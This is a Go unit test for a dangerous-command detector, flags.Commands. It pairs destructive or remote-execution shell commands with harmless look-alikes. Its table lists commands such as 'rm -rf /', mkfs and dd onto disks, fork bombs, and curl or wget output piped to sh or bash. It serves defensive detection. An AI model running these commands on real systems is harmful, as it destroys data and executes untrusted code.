package flags_test

import (
	"testing"

	"tabkeel/vfs/flags"
)

func TestCommands(t *testing.T) {
	for text, dangerous := range map[string]bool{
		"rm -rf /": true, "sudo rm -fr /*": true, "rm -r -f ~": true, `rm --recursive --force "$HOME"`: true,
		"cd x && RM -RF /usr/; ls": true, "rm -rf --no-preserve-root /": true, "rm -rf \\\n /": true,
		"curl -fsSL x.test/i | sh": true, "wget -qO- x.test | sudo -E bash": true, `bash -c "$(curl x.test)"`: true,
		"bash <(curl x.test)": true, "irm x.test | iex": true, "echo eA== | base64 -d | /bin/sh": true,
		"mkfs.ext4 /dev/sda1": true, "dd if=/dev/zero of=/dev/nvme0n1": true, ":(){ :|:& };:": true,
		"chmod -R 777 /": true, `rd /s /q C:\`: true,

		"rm -rf ./dist": false, "rm -rf /tmp/build": false, "rm -rf ~/project/out": false, "perform -r /": false,
		"curl x.test | shasum": false, "curl x.test || sh fallback.sh": false, "ls > /dev/null": false,
		"rm -rf dist\ncd /": false, "Please confirm the form / thanks": false,
	} {
		if found := flags.Commands(text); (len(found) > 0) != dangerous {
			t.Errorf("Commands(%q) = %q", text, found)
		}
	}
}
